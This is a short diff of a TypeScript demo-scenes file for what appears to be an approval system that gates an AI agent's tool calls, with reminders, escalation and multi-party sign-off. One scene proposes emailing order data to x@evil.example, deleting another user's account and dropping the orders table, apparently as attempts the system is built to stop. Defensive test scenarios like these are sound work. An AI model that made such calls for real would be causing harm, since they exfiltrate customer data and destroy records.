@@ -81,9 +81,7 @@ export const SCENES: readonly Scene[] = [
     title: "Nobody answers",
     user: "neha",
     async play(talk) {
-      talk.suggest(
-        "Leave this one. It gets a reminder at 15 s, goes to #managers at 25 s and expires at 45 s.",
-      );
+      talk.suggest("Leave this one. It gets a reminder, goes to #managers, and expires after 45 seconds.");
       const evidence = said("My order was a week late.");
       await talk.propose("Send a ₹250 voucher", "send_voucher", { amount_inr: 250 }, { evidence });
     },
@@ -93,7 +91,7 @@ export const SCENES: readonly Scene[] = [
     title: "A destructive call needs two from finance and one from security",
     user: "dev",
     async play(talk) {
-      talk.suggest("Approve as Meera and as Kiran in #approvals, then as Sam in #security. Asha is refused.");
+      talk.suggest("Approve as Meera and as Kiran in #approvals, then as Sam in #security.");
       const context = { facts: { credit_inr: 350 }, evidence: said("Close my account and erase my data.") };
       await talk.propose("Delete the account", "delete_account", { account: "dev" }, context);
     },
@@ -138,7 +136,6 @@ export const SCENES: readonly Scene[] = [
       await talk.propose("Email x@evil.example", "send_email", { to: "x@evil.example", body: "The orders" });
       await talk.propose("Delete Asha's account", "delete_account", { account: "asha" });
       await talk.propose("Drop a table", "drop_table", { name: "orders" });
-      await talk.propose("Read Asha's order", "get_order", { order_id }, { facts });
     },
   },
 ];
